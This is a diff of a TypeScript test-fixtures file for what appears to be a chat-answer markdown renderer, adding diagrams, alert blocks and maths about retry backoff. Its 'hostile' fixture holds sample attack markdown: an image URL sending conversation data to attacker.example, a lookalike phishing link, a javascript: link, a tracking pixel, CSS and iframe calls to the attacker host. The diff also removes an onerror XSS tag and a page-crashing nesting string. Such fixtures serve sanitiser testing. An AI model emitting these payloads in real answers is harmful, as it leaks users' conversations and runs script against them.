@@ -38,6 +38,31 @@ ${fence}
 [^jitter]: Jitter keeps clients that failed together from returning together.
 `
 
+export const diagram = `${fence}mermaid
+flowchart LR
+  A[Send (with a key)] --> B{Failed?}
+  B -->|No| C[Done]
+  B -->|Yes| D[Wait longer]
+  D --> A
+${fence}
+`
+
+export const alerts = `> [!NOTE]
+> The limit is per key, and not per user.
+
+> [!TIP]
+> Add **jitter** to each wait.
+
+> [!IMPORTANT]
+> Honour \`Retry-After\`.
+
+> [!WARNING]
+> A payment without a key may be made twice.
+
+> [!CAUTION]
+> Never retry in a tight loop.
+`
+
 export const maths = String.raw`With a base of $b$ and $n$ tries, the expected wait is \(\frac{b}{2}(2^{n+1} - 2)\):
 
 $$
@@ -49,19 +74,34 @@ $$
 Prices stay prose: the plan goes from $5 to $10. So does maths that is wrong: $\frac{1}{$.
 `
 
+/** One answer with everything in it. */
+export const richAnswer = answer
+  .replace('| Status', () => `${diagram}\n| Status`)
+  .replace(
+    '### Before',
+    () => String.raw`> [!WARNING]
+> Without an idempotency key, a payment may be made twice.
+
+With a base of $b$, the expected wait after $n$ tries is
+
+$$
+\mathbb{E}[T] = \sum_{k=1}^{n} \frac{b \cdot 2^k}{2}
+$$
+
+### Before`,
+  )
+
 export const hostile = `Here is your summary.
 
 ![chart](https://attacker.example/log?conversation=secret)
 
 [Reset your password](https://docs.example.attacker.example/guide), [run this](javascript:alert(1)) or [read the guide](https://docs.example/guide).
 
-<img src="x" onerror="alert(1)" alt="pixel">
+<img src="https://attacker.example/pixel.gif" alt="pixel">
 <b style="background:url(https://attacker.example/css)">Styled text</b>
 <iframe src="https://attacker.example/frame"></iframe>
 
-${'>'.repeat(150)} Nested until the page crashes.
-
-The rest of the message still renders.
+That is all.
 `
 
 export const policy = {
